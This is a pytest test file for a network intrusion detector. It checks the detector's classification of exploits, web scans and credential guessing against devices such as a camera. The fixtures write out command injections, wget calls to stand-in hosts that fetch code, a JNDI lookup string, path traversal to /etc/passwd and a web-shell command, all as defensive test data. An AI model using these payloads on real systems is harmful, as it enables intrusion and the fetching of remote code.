import pytest

from redshank.synthetic.conversations import datagrams
from redshank_core.incident import Outcome
from redshank_core.signs import Sign
from simulation.metering import metered
from tests.detector.builders import (
    CAMERA,
    CLOUD,
    HOME,
    LAPTOP,
    START,
    STRANGER,
    cut,
    detect,
    final,
    joined,
    neighbours,
    new_detector,
    outline,
    outside,
)
from tests.web import basic, digest, request, response, talk

INJECTION = request("/ping?host=a;cat+/etc/hosts")
SCRIPT = b"#!/bin/sh\ncd /a; wget http://a.example/b\n"


def visit(number, *messages, client=LAPTOP, server=CAMERA, port=80, gap=1):
    return talk(
        *messages, time=START + number * gap, client=client, sport=30_000 + number, server=server, dport=port
    )


def visits(count, messages, **options):
    return joined(visit(number, *messages(number), **options) for number in range(count))


def told(packets):
    return [
        (each.evidence.rule, each.severity, each.src_ip, each.dest_ip) for each in detect(sorted(packets))
    ]


def strangers(count):
    return [outside(f"185.{number}.2.3") for number in range(count)]


def test_an_injection_by_our_device_is_critical_and_names_its_pattern():
    (incident,) = detect(visits(5, lambda _: (INJECTION, response(404))))
    assert (incident.kind, incident.severity, incident.outcome) == ("exploit", "critical", Outcome.ATTEMPTED)
    assert (incident.src_ip, incident.dest_ip) == (LAPTOP.ip, CAMERA.ip)
    assert "a command injection" in incident.summary
    assert "chained-command" in incident.summary


@pytest.mark.parametrize(("status", "severity"), [(404, "low"), (200, "medium")])
def test_strangers_who_get_nothing_are_one_incident(status, severity):
    packets = joined(
        visit(number, INJECTION, response(status), client=each, gap=1800)
        for number, each in enumerate(strangers(30))
    )
    assert told(packets) == [("exploit", severity, None, CAMERA.ip)]


@pytest.mark.parametrize(
    ("target", "body"),
    [("/../../etc/passwd", b"<pre>root:x:0:0:root:/:/bin/sh"), ("/.env", b"DB_PASSWORD=a")],
)
def test_a_stranger_who_gets_a_file_stands_out_from_the_noise(target, body):
    noise = joined(visit(n, INJECTION, response(404), client=each) for n, each in enumerate(strangers(5)))
    success = visit(9, request(target), response(body=body), client=STRANGER)
    low, worked = (each for each in detect(noise + success) if each.kind == "exploit")
    assert (low.severity, low.outcome) == ("low", Outcome.ATTEMPTED)
    assert (worked.severity, worked.outcome, worked.src_ip) == ("critical", Outcome.SUCCEEDED, STRANGER.ip)


def test_a_worm_is_a_few_incidents():
    packets = joined(visit(n, INJECTION, server=each, client=CAMERA) for n, each in enumerate(strangers(12)))
    assert 1 <= [rule for rule, *_ in told(packets)].count("exploit") <= 3


def test_an_injection_in_a_datagram():
    packets = datagrams(START, LAPTOP, 40_000, CAMERA, 9034, b"orf;`wget http://192.0.2.1/a`")
    assert ("exploit", LAPTOP.ip, CAMERA.ip) in outline(detect(packets))


def test_a_users_pattern_in_an_answer_is_told_against_the_server():
    batch = metered(visit(0, request(), response(), server=CLOUD))
    batch.flows["dst_signs"], batch.flows["dst_patterns"] = Sign.EXPLOIT.value, b"our-own"
    (incident,) = detect(batch)
    assert (incident.kind, incident.src_ip, incident.dest_ip) == ("exploit", CLOUD.ip, LAPTOP.ip)
    assert f"in an answer from its port 80 to {LAPTOP.ip} (matching our-own)" in incident.summary
    assert (incident.evidence.dest_port, "30000" in incident.summary) == (None, False)


def test_the_advice_after_a_strangers_attempt_is_plainly_about_the_target():
    (incident,) = detect(visit(0, INJECTION, response(), client=STRANGER))
    assert f"to {CAMERA.ip} on port 80" in incident.summary
    assert ": the target answered, so update it" in incident.summary


@pytest.mark.parametrize(
    ("messages", "port"),
    [
        ((request(), response(body=b"<p>Never accept " + INJECTION + b"${jndi:ldap://a}")), 80),
        ((request(method="POST", body=SCRIPT + b"a b\n" * 20_000), response()), 80),
        ((b"<13>camera httpd: refused ${jndi:ldap://a}\n",), 514),
        ((b"\0\0\0\x50\xfeSMB" + SCRIPT,), 445),
    ],
)
def test_pages_uploads_logs_and_copied_files_are_no_exploit(messages, port):
    assert "exploit" not in [rule for rule, *_ in told(visit(0, *messages, port=port))]


def test_a_job_that_is_saved_at_a_named_service_is_no_exploit():
    def saved(host):
        message = request(method="POST", body=b'{"run": "cd /a; ls -l"}', host=host)
        return [rule for rule, *_ in told(visit(0, message, response(), server=CLOUD))]

    assert (saved("jobs.example"), saved(CLOUD.ip)) == ([], ["exploit"])


def wordlist(status, *headers, **options):
    return lambda number: (request(f"/{number}", *headers, **options), response(status(number)))


def test_many_missing_paths_are_a_scan():
    packets = visits(80, wordlist(lambda number: 404 if number % 10 else 200))
    assert told(packets) == [("web_scan", "high", LAPTOP.ip, CAMERA.ip)]


def test_a_scan_that_is_always_sent_to_the_login_page():
    packets = visits(200, wordlist(lambda _: 302, host=CAMERA.ip))
    assert told(packets) == [("web_scan", "high", LAPTOP.ip, CAMERA.ip)]


def test_a_few_secret_files_are_a_scan():
    paths = ("/.env", "/.git/config", "/phpinfo.php")
    assert [each[0] for each in told(visits(3, lambda n: (request(paths[n]), response(404))))] == ["web_scan"]


def test_passing_scanners_are_one_low_incident():
    message = request("/", "User-Agent: Mozilla/5.0 zgrab/0.x")
    packets = joined(
        visit(n, message, response(), client=each, gap=1800) for n, each in enumerate(strangers(30))
    )
    assert told(packets) == [("web_scan", "low", None, CAMERA.ip)]


@pytest.mark.parametrize(
    ("messages", "server"),
    [
        (wordlist(lambda number: 200 if number % 3 else 404), CAMERA),
        (wordlist(lambda _: 404, "Referer: http://camera.example/"), CAMERA),
        (lambda _: (request("/gone"), response(404)), CAMERA),
        (wordlist(lambda _: 404), CLOUD),
    ],
    ids=["crawler", "broken page", "poller", "map tiles"],
)
def test_missing_paths_that_are_no_scan(messages, server):
    assert told(visits(120, messages, server=server)) == []


def form(number):
    return request("/in", method="POST", body=b"user=admin&password=a%d" % number), response(
        body=b"Try again"
    )


def rtsp(number):
    def describe(*headers):
        return request("rtsp://camera/1", *headers, method="DESCRIBE", version="RTSP/1.0")

    refusal = response(401, version="RTSP/1.0")
    return describe(), refusal, describe(digest("admin", number)), refusal


def guess(number):
    return request("/", basic("admin", f"a{number}")), response(401)


@pytest.mark.parametrize("messages", [form, rtsp, guess])
def test_guessing_is_one_incident(messages):
    assert told(visits(30, messages)) == [("web_guessing", "critical", LAPTOP.ip, CAMERA.ip)]


@pytest.mark.parametrize(
    ("wrong", "last", "outcome"), [(200, 302, Outcome.SUCCEEDED), (200, 200, None), (302, 302, None)]
)
def test_a_form_has_let_a_guess_in_if_it_redirects_only_that_one(wrong, last, outcome):
    (incident,) = detect(visits(30, lambda n: (form(n)[0], response(last if n == 29 else wrong))))
    assert incident.outcome == outcome


@pytest.mark.parametrize(("planted", "kinds"), [(False, {"shell"}), (True, {"exploit", "shell"})])
def test_a_web_shells_commands_are_no_exploit_but_what_came_before_them_is(planted, kinds):
    command = request("/a.cgi?cmd=cat+/etc/passwd"), response(body=b"uid=0(root) gid=0(root)\n")
    packets = (visit(0, INJECTION, response()) if planted else []) + visit(1, *command, gap=0.3)
    assert {each.kind for each in detect(packets)} == kinds


def test_slow_guessing():
    assert [each[0] for each in told(visits(15, guess, gap=120))] == ["web_guessing"]


def test_guessing_in_one_connection_that_ends_in_a_page():
    messages = [*joined(map(guess, range(12))), request("/", basic("admin", "right")), response()]
    assert [each[0] for each in told(visit(0, *messages))] == ["web_guessing"]


def test_a_digest_client_that_keeps_retrying_is_low():
    assert [each[:2] for each in told(visits(60, rtsp, gap=5))] == [("web_guessing", "low")]


@pytest.mark.parametrize(
    ("messages", "gap"),
    [
        (lambda _: guess(0), 1),
        (lambda number: (*rtsp(number)[:3], response(version="RTSP/1.0")), 1),
        (lambda number: (request("/", basic(number, "right")), response()), 1),
        (form, 30),
    ],
    ids=["outdated password", "digest poller", "many users", "salted form"],
)
def test_logins_that_are_no_guessing(messages, gap):
    assert told(visits(60, messages, gap=gap)) == []


def test_one_wrong_password_on_many_cameras_is_no_guessing():
    packets = joined(visit(n, *guess(0), server=each) for n, each in enumerate(neighbours(16)))
    assert "web_guessing" not in [rule for rule, *_ in told(packets)]


def test_results_do_not_depend_on_batches():
    def messages(number):
        return *form(number), request(f"/{number}/a"), response(404), request(f"/{number}"), response(404)

    batch, detector = metered(visits(60, messages) + visit(70, INJECTION)), new_detector()
    parts = final(
        joined(detector.process("lab", HOME, part).incidents for part in cut(batch, range(3, 60, 7)))
    )
    assert len(parts) == 3
    assert [each.summary for each in parts] == [each.summary for each in detect(batch)]
